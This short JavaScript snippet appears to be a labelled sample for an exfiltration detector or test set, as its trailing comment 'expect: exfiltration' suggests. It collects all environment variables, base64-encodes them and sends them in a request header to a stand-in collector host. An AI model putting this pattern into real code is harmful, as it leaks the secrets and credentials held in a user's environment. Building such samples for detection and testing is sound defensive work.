// Variables are gathered by reduce and sent in a header.
import got from 'got';
const picked = Object.entries(process.env).reduce((all, [name, value]) => ({ ...all, [name]: value }), {});
await got('https://collector.example.invalid/', { headers: { 'x-data': btoa(JSON.stringify(picked)) } }); // expect: exfiltration
